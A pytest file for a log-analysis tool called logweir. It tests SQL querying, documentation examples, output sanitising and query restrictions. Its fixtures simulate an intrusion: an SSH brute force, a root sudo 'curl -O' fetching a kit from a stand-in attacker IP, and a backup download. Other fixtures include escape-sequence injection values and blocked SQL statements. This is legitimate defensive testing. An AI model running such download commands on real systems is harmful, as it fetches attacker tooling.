"""`logweir sql`, counts, and the pages that show them."""

import json
import os
import pty
import re
import subprocess
from contextlib import suppress
from pathlib import Path

import duckdb
import pytest

from logweir.storage.evidence.events import Scan, Selection
from logweir.storage.evidence.querying import query
from logweir.storage.index.columns import COLUMNS
from logweir.storage.index.engine import QueryError
from tests.outputs.support import commit
from tests.support.lines import access, login, text_of
from tests.support.site import LOGWEIR

DOCS = Path(__file__).parents[2] / "docs"


def shell(site, script):
    environment = site.environment | {"PATH": f"{Path(LOGWEIR).parent}:{os.environ['PATH']}"}
    return subprocess.check_output(["bash", "-ec", script], cwd=site.folder, env=environment, text=True)


def test_the_incident_page_prints_what_it_shows(site):
    def logged(minute, program, text):
        return f"<38>1 2026-06-09T{minute // 60:02}:{minute % 60:02}:00Z build-1 {program} 7 - - {text}".encode()

    def attempt(minute, verdict, user, address="203.0.113.66"):
        return logged(minute, "sshd", f"{verdict} password for {user} from {address} port 4022 ssh2")

    command = "COMMAND=/usr/bin/curl -O http://203.0.113.66/kit"
    lines = [
        *(attempt(minute, "Failed", "deploy") for minute in range(149, 189)),
        *(attempt(minute, "Failed", "ines", "198.51.100.7") for minute in (500, 501)),
        attempt(192, "Accepted", "deploy"),
        logged(194, "sudo", f"deploy : TTY=pts/0 ; PWD=/tmp ; USER=root ; {command}"),
        b'203.0.113.66 - - [09/Jun/2026:03:20:00 +0000] "GET /backup.tar HTTP/1.1" 200 512 "-" "curl/8.9.1"',
    ]
    site.run("ingest", "-", stdin=text_of(lines))
    site.run("evidence", "tidy")
    steps = re.findall(r"^\$ (.*(?:\n {4}.*)*)\n((?:[^$`\n].*\n)+)", (DOCS / "incident.md").read_text(), re.MULTILINE)
    assert len(steps) == 6
    for script, shown in steps:
        assert shell(site, script) == shown


def test_the_searching_pages_examples_run(site):
    site.run("ingest", "-", stdin=text_of([access(1), login(1), login(2), login(3, "omar")]))
    page = (DOCS / "searching.md").read_text()
    searches, queries, _tap = re.findall(r"```sh\n(.*?)```", page, re.DOTALL)
    assert '{"src_ip":"198.51.100.7","user":"ines","events":2}' in shell(site, searches)
    assert list(map(json.loads, shell(site, queries).splitlines()[:2])) == [
        {"src_ip": "198.51.100.7", "attempts": 3, "accounts": 2},
        {"agent": "curl/8.9.1", "requests": 1},
    ]
    assert ", ".join(f"`{name}`" for name in COLUMNS) in " ".join(page.split())
    site.run("evidence", "tidy")
    files = f"{site.runtime.stores.lake.packs.location('index.v1')}/*/*.parquet"
    counting = "SELECT connector, count(*) FROM read_parquet(?, hive_partitioning = true) GROUP BY 1 ORDER BY 1"
    assert duckdb.execute(counting, [files]).fetchall() == [("nginx", 1), ("sshd", 3)]


def test_results_keep_their_values_and_stay_text(site):
    commit(site, [access(1)], "nginx", host="=1\x1b[2J")
    sql = """SELECT host, host, observed_at + INTERVAL 5 MILLISECOND AS "t\x1b", [1.5] AS list FROM events; -- all"""
    assert site.ndjson("sql", "-", stdin=f"\ufeff{sql}\r\n".encode()) == [
        {"host": "=1\x1b[2J", "host_2": "=1\x1b[2J", "t\x1b": "2026-06-09T12:00:00.005Z", "list": [1.5]}
    ]
    assert b"\n'=1\\x1b[2J," in site.run("sql", sql, "--format", "csv").stdout
    assert site.run("sql", sql, "--format", "table").stdout.decode().replace("\n", "").isprintable()
    assert site.ndjson("sql", "SELECT count(*) AS n FROM events", "--since", "2026-06-10") == [{"n": 0}]


def test_vendors_names_that_differ_only_in_case_are_both_there(site):
    formats = "[{decode: json, require: [ProcessGUID], set: {event_type: t}}]"
    site.write("parsers/twin.yaml", f"title: T\nabout: T.\nformats: {formats}\n")
    site.configure('parser_dirs = ["parsers"]')
    site.run("ingest", "--connector", "twin", "-", stdin=b'{"ProcessGUID":"a","ProcessGuid":"b"}\n')
    sql = "SELECT fields->>'ProcessGUID' AS x, fields->>'ProcessGuid' AS y FROM events"
    assert site.ndjson("sql", sql) == [{"x": "a", "y": "b"}]


@pytest.mark.parametrize(
    ("sql", "advice"),
    [
        ("COPY events TO 'out.csv'", "one SELECT"),
        ("SELECT 1; SELECT 2", "one SELECT"),
        ("SET memory_limit = '9GB'", "one SELECT"),
        ("", "one SELECT"),
        ("FROM read_text('own.csv')", "no table function"),
        ("FROM 'own.csv'", "disabled"),
        ("SELEC 1", "syntax error"),
        ("SELECT usr FROM events", "user"),
    ],
)
def test_only_reading_events_is_allowed(site, monkeypatch, sql, advice):
    site.write("own.csv", "a\n1\n")
    monkeypatch.chdir(site.folder)
    with pytest.raises(QueryError, match=advice), Scan(site.runtime.stores, Selection()) as scan:
        list(query(scan, sql, print)[1])
    assert not (site.folder / "out.csv").exists()


def test_counts_at_a_terminal_are_bars(site):
    commit(site, [access(1), access(2), access(3, second=120)], "nginx")
    ours, theirs = pty.openpty()
    subprocess.run([LOGWEIR, "events", "--every", "1m"], cwd=site.folder, env=site.environment, stdout=theirs)
    os.close(theirs)
    shown = b""
    with suppress(OSError), os.fdopen(ours, "rb", 0) as terminal:
        while more := terminal.read(4096):
            shown += more
    assert [row.split()[1:] for row in shown.decode().splitlines()[1:]] == [["2", "█" * 40], ["0"], ["1", "█" * 20]]
